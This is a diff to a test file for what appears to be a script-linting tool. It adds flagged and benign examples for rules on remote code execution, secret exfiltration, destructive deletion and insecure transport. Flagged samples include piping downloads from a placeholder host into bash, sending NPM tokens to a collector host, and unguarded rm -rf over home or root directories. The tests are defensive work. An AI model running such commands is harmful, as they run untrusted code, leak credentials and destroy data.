@@ -48,6 +48,9 @@ testRule("remote-code", {
     "svn checkout https://get.invalid/r r\ncmake -S r -B build",
     "curl -OJ https://get.invalid/latest\nsh install.sh",
     'shell "$(which curl) https://get.invalid | $(command -v bash)"',
+    `shell "set -e; ${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; ${FETCH_IN_SHELL}; ./t"`,
+    `shell "${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; echo done; if [ $? -ne 0 ]; then exit 1; fi; ./t"`,
+    `shell "${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; if true && [ $? -ne 0 ]; then exit 1; fi; ./t"`,
     "scp me@get.invalid:t.sh .\nsh t.sh",
   ],
   quiet: [
@@ -66,6 +69,8 @@ testRule("remote-code", {
     `${get("m.pdf")}\nopen m.pdf`,
     `${get("m.json")}\npython3 -c "import json; print(json.load(open('m.json')))"`,
     `${GET}\ncp "t" "bin/tool"\nassert verify_sha256 "bin/tool" "${HASH}"\n./bin/tool`,
+    `shell "${FETCH_IN_SHELL}; if which sha256sum; then h=$(sha256sum t); else h=$(shasum -a 256 t); fi; [ $h = ${HASH} ] && ./t"`,
+    `shell "${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; if [ $? -ne 0 ]; then exit 1; fi; ./t"`,
     `${GET}\ngo build -o t .\n./t`,
     `shell "set -e; if [ ! -f t ]; then ${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; fi; ./t"`,
   ],
@@ -84,6 +89,7 @@ testRule("secret-exfiltration", {
     "logger -n collect.invalid ${NPM_TOKEN}",
   ],
   quiet: [
+    `shell 'api() { curl -H "Authorization: $API_TOKEN" "https://api.example/$1" "\\\${@:2}"; }; api "$(cat id)" -X PUT'`,
     "curl -T ${REPORT_FILE} -d ${MAX_TOKENS} https://files.example",
     "curl -T ./fullchain.pem https://files.example",
     'shell "echo $NPM_TOKEN | helm registry login https://charts.example --password-stdin"',
@@ -122,6 +128,10 @@ testRule("destructive", {
     'names = list_dir "/"\nfor_each names name\nrm "/${name}"\nend',
     'names = list_dir "${HOME}"\nfor_each names name\nrm "${HOME}/${name}"\nend',
     'all = glob "${HOME}/*"\nfor_each all path\nrm path\nend',
+    `shell 'if [[ -z "$A" && -z "$OUT" ]]; then exit 1; fi; rm -rf "$OUT"/*'`,
+    `shell 'case "$OUT" in "") echo empty;; esac; rm -rf "$OUT"/*'`,
+    `shell 'if [ -f x ]; then OUT=build; fi; rm -rf "$OUT"/*'`,
+    `shell '[ -n "$out" ] && echo set; rm -rf "$out"/*'`,
     "git -C ${HOME} clean -fdx",
     'assert_match a "^[a-z]*$"\nrm "/opt/${a}"',
     'if not is_dir a\nrm "${a}/bin"\nend',
@@ -129,6 +139,11 @@ testRule("destructive", {
   quiet: [
     'names = list_dir "dotfiles"\nfor_each names name\nrm "${HOME}/${name}"\nend',
     "git clean -fdx",
+    `shell 'case "$(uname)" in Linux) OUT=a;; *) OUT=b;; esac; rm -rf "$OUT"/*'`,
+    `shell '[ -z "$OUT" ] && OUT=build; rm -rf "$OUT"/*'`,
+    `shell 'if [[ -z "$A" || -z "$OUT" ]]; then exit 1; fi; rm -rf "$OUT"/*'`,
+    `shell '[ -n "$OUT" -a -d build ] && rm -rf "$OUT"/*'`,
+    `shell 'case "$OUT" in ""|/) exit 1;; esac; rm -rf "$OUT"/*'`,
     'old = glob "${HOME}/.app-*"\nfor_each old path\nrm path\nend',
     'old = glob "/opt/*/cache/*"\nfor_each old path\nrm path\nend',
     'assert_match a "^[a-z]+$"\nrm "/opt/${a}"',
@@ -169,5 +184,8 @@ testRule("secret-exposure", { flagged: ['print "${JWT_KEY}"'], quiet: ['print "$
 
 testRule("insecure-transport", {
   flagged: ["helm repo add main http://charts.example"],
-  quiet: ["hugo --baseURL http://site.example"],
+  quiet: [
+    "hugo --baseURL http://site.example",
+    `shell 'a=(-H "Accept: any text"); curl "\\\${a[@]}" https://api.example'`,
+  ],
 });
